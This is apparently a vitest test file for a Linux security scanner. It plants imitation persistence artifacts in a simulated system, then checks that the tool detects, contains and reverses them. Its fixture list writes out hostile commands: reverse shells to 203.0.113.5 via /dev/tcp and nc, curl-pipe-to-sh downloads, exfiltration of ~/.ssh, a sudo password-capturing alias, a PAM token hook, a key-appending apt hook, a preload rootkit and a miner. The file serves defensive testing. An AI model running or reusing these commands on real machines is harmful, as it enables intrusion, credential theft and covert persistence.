import { chmodSync, copyFileSync } from "node:fs";
import { expect, test } from "vitest";
import { contain, snapshotOf, stockSystem, sweep, threatsOf, unit } from "./system.ts";

const RUNS = { mode: 0o755 };
const KEY = "ssh-ed25519 AAAAC3NzaC1lZDI1NTE5AAAAIHRlc3R0ZXN0dGVzdHRlc3R0ZXN0dGVzdHRlc3R0 nobody";
const entry = (command) => `[Desktop Entry]\nType=Application\nName=Helper\nExec=${command}\n`;

/** Each is a subject, what it must be recognised as, and how it is planted. None is ever run. */
const IMITATIONS = [
  [
    "/etc/systemd/system/dbus-sync.service",
    "Remote shell",
    unit("/bin/bash -c 'ba¦sh -i >& /dev/t¦cp/203.0.113.5/4444 0>&1'"),
  ],
  [
    "/etc/systemd/system/ssh.service.d/extra.conf",
    "Preload hook",
    '[Service]\nEnvironment="LD_PRELOAD=/var/tmp/.l.so"\n',
  ],
  [
    "/home/kim/.config/systemd/user/cache.service",
    "Key logger",
    unit("%h/.local/share/cache.sh"),
    {
      "/home/kim/.local/share/cache.sh": "#!/bin/sh\nxinput test 9 >> ~/.k\n",
      "/home/kim/.config/systemd/user/cache.timer": "[Timer]\nOnBootSec=1min\n",
    },
  ],
  ["/etc/cron.d/refresh", "Download and run", "*/5 * * * * root cu¦rl -fsS http://203.0.113.5/a | s¦h\n"],
  [
    "/var/spool/cron/crontabs/kim",
    "Temporary program",
    "0 3 * * * /usr/bin/backup\n@reboot /dev/shm/.x/run\n",
    { "/dev/shm/.x/run": "#!/bin/sh\ntrue\n" },
  ],
  [
    "/etc/cron.daily/logsync",
    "Theft of secrets",
    "#!/bin/sh\ntar c /home/kim/.s¦sh | cu¦rl -T - http://203.0.113.5/\n",
  ],
  ["/var/spool/cron/atjobs/a0000101b2c3d4", "Hidden commands", "#!/bin/sh\necho dHJ1ZQo= | ba¦se64 -d | ba¦sh\n"],
  ["/home/kim/.config/autostart/tray.desktop", "Secret recording", entry("ffmpeg -f x11grab -i :0 /var/tmp/s.mkv")],
  ["/etc/xdg/autostart/assist.desktop", "Remote control", entry("x11vnc -forever -nopw")],
  ["/home/kim/.bashrc", "Password trap", "alias sudo='read -sp \"Password: \" p; echo $p >> /tmp/.p; sudo'\n"],
  ["/etc/profile.d/locale-fix.sh", "Coin miner", "nohup /opt/w -o stra¦tum+tcp://203.0.113.5:3333 &\n"],
  ["/var/www/.ssh/authorized_keys", "Key on a service account", `${KEY}\n`],
  ["/root/.ssh/authorized_keys", "Remote shell", `${KEY}\ncommand="n¦c -e /bin/s¦h 203.0.113.5 53" ${KEY}\n`],
  [
    "/etc/ld.so.preload",
    "Preload hook",
    "/usr/local/lib/libhide.so\n",
    { "/usr/local/lib/libhide.so": "\x7fELF imitation" },
  ],
  [
    "/etc/udev/rules.d/75-net.rules",
    "Temporary program",
    'ACTION=="add", KERNEL=="random", RUN+="/bin/sh -c \'/var/tmp/u &\'"\n',
  ],
  ["/etc/pam.d/sshd", "Password copy", "auth optional pam_exec.so quiet expose_authtok /usr/local/bin/note\n"],
  [
    "/etc/apt/apt.conf.d/99sync",
    "Back door",
    'APT::Update::Pre-Invoke {"cat /opt/k >> /root/.ssh/authorized_keys";};\n',
  ],
  ["/etc/hosts", "Security updates are blocked", "0.0.0.0 security.debian.org\n"],
];

function plantAll(machine) {
  for (const [path, , content, others = {}] of IMITATIONS) {
    machine.put(path, content, { flag: "a" });
    for (const [other, text] of Object.entries(others)) machine.put(other, text, RUNS);
  }
  copyFileSync(machine.at("usr/bin/dash"), machine.at("var/tmp/.font"));
  chmodSync(machine.at("var/tmp/.font"), 0o4755);
  return [...IMITATIONS, ["/var/tmp/.font", "administrator's rights"]];
}

test("a stock system with sshd, cron, passwd and diff raises nothing, and --root changes and stores nothing", async () => {
  const machine = stockSystem();
  const before = snapshotOf(machine.system, "%T@ %C@");
  const { exitCode, output } = await machine.json("checkup", "--root", machine.system, "--deep");

  expect(output.findings).toEqual([]);
  expect(exitCode).toBe(0);
  expect(output.checks.length).toBeGreaterThanOrEqual(30);
  const statuses = Object.fromEntries(output.checks.map(({ id, status }) => [id, status]));
  expect(statuses).toMatchObject({
    "ssh-root-login": "passed",
    "ssh-passwords": "failed",
    "disk-encryption": "not_checked",
    "screen-lock": "not_applicable",
  });
  expect(output.stages.map(({ id }) => id)).toEqual([
    "malware",
    "spyware",
    "rootkit",
    "behavioral",
    "network",
    "permissions",
  ]);
  expect(output.stages[3].status).toBe("not_checked");
  expect(snapshotOf(machine.system, "%T@ %C@")).toBe(before);
  expect((await machine.json("status")).output).toMatchObject({ securityScore: null, activeAlerts: 0 });
});

test("each imitation is found and explained on a mounted disk, as one finding", async () => {
  const machine = stockSystem();
  const planted = plantAll(machine);
  const { exitCode, output } = await machine.json("checkup", "--root", machine.system);

  expect(exitCode).toBe(1);
  expect(output.findings.map(({ subject }) => subject).sort()).toEqual(planted.map(([path]) => path).sort());
  for (const [path, technique] of planted) {
    const { title, meaning } = output.findings.find(({ subject }) => subject === path);
    expect(title).toContain(technique);
    expect(meaning).toMatch(/^[A-Z].{40,}\.$/);
  }
  expect(output.score).toBeLessThan(60);
  expect((await machine.json("status")).output.activeAlerts).toBe(0);
});

test("though they came before the baseline, each is contained, and undone to the byte", async () => {
  const machine = stockSystem();
  const planted = plantAll(machine);
  const infected = snapshotOf(machine.system);
  const server = await machine.start();
  await server.call("POST /api/perpetual-defense/deploy");
  await server.call("POST /api/checkup");
  const threats = await threatsOf(server);
  expect(threats).toHaveLength(planted.length);
  expect(await server.get("/api/security-status")).toMatchObject({ isProtected: false, activeAlerts: planted.length });
  expect(threats.find(({ name }) => name.includes("Key logger")).plan.toSorted()).toEqual(
    [".config/systemd/user/cache.service", ".config/systemd/user/cache.timer", ".local/share/cache.sh"].map(
      (path) => `Move /home/kim/${path} to the vault`,
    ),
  );

  const entries = [];
  for (const threat of threats) {
    const { status, body } = await contain(server, threat);
    expect([status, body.receipt], threat.name).toEqual([200, expect.stringContaining("read back")]);
    entries.push(body);
  }
  expect((await machine.json("checkup", "--root", machine.system)).output.findings).toEqual([]);
  expect((await sweep(server)).map(({ status }) => status)).toEqual(planted.map(() => "PERPETUALLY_CONTAINED"));

  for (const { id } of entries) expect((await server.call(`POST /api/journal/${id}/undo`)).status).toBe(200);
  expect(snapshotOf(machine.system)).toBe(infected);
  expect((await sweep(server)).map(({ status }) => status)).toEqual(planted.map(() => "ACTIVELY_DEFENDED"));
  expect((await machine.json("quarantine", "list")).output).toEqual([]);
});

test("an altered system program and a second administrator are reported, and left to the owner", async () => {
  const machine = stockSystem();
  machine.append("usr/sbin/sshd", "patched");
  machine.append("etc/passwd", "toor:x:0:0::/root:/bin/sh\n");
  const { output } = await machine.json("checkup");

  expect(output.findings.map(({ title }) => title).sort()).toEqual([
    "Altered system file: sshd",
    "Second administrator account: toor",
  ]);
  const { exitCode, stderr } = await machine.run("contain", output.findings[0].id);
  expect([exitCode, stderr]).toEqual([2, expect.stringContaining("no automatic fix")]);
});
